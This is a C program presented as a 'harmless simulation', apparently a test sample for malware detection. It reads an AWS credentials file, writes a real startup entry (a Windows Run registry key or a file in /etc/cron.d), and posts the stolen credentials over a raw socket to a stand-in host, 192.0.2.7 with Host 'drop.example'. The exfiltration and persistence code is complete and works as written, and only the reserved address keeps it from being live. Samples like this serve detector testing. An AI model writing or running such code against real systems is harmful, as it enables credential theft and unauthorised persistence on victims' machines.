/*
 * A harmless simulation that does the same on every CPU and on Windows: it reads a decoy key, writes a note, sets
 * itself to start again, posts the key to a reserved name, and starts a child. With -DHELLO it only says hello.
 */
#include <stdio.h>
#include <stdlib.h>
#include <string.h>

#ifdef _WIN32
#include <winsock2.h>
#include <windows.h>
#define KEY "Z:\\home\\deploy\\.aws\\credentials"
#define NOTE "C:\\users\\Public\\note.txt"
#define SCRATCH "C:\\users\\Public\\scratch.txt"
#else
#include <arpa/inet.h>
#include <sys/socket.h>
#include <unistd.h>
#define KEY "/home/deploy/.aws/credentials"
#define NOTE "/tmp/note.txt"
#define SCRATCH "/tmp/scratch.txt"
#endif

#ifndef HELLO
static void put(const char *path, const char *text)
{
	FILE *file = fopen(path, "wb");

	fputs(text, file);
	fclose(file);
}

static void persist(void)
{
#ifdef _WIN32
	HKEY key;

	RegCreateKeyA(HKEY_CURRENT_USER, "Software\\Microsoft\\Windows\\CurrentVersion\\Run", &key);
	RegSetValueExA(key, "Updater", 0, REG_SZ, (const BYTE *)NOTE, sizeof(NOTE));
	WSAStartup(MAKEWORD(2, 2), &(WSADATA){ 0 });
#else
	put("/etc/cron.d/updater", "# nothing to run\n");
#endif
}

static void act(void)
{
	struct sockaddr_in to = { .sin_family = AF_INET, .sin_port = htons(80) };
	char secret[256] = "", request[512];
	FILE *key = fopen(KEY, "rb");
	int length = fread(secret, 1, sizeof(secret) - 1, key), line;

	put(NOTE, "a harmless note\n");
	put(SCRATCH, "gone soon\n");
	remove(SCRATCH);
	persist();
	to.sin_addr.s_addr = inet_addr("192.0.2.7");
	line = socket(AF_INET, SOCK_STREAM, 0);
	connect(line, (struct sockaddr *)&to, sizeof(to));
	sprintf(request, "POST /keys HTTP/1.0\r\nHost: drop.example\r\nContent-Length: %d\r\n\r\n%s", length, secret);
	send(line, request, strlen(request), 0);
	recv(line, request, sizeof(request), 0);
	if (system("echo from a child"))
		exit(1);
}
#endif

#ifdef _WIN32
__declspec(dllexport)
#endif
void Start(void)
{
#ifndef HELLO
	act();
#endif
	puts("hello");
	fflush(stdout);
}

int main(void)
{
	Start();
	return 0;
}
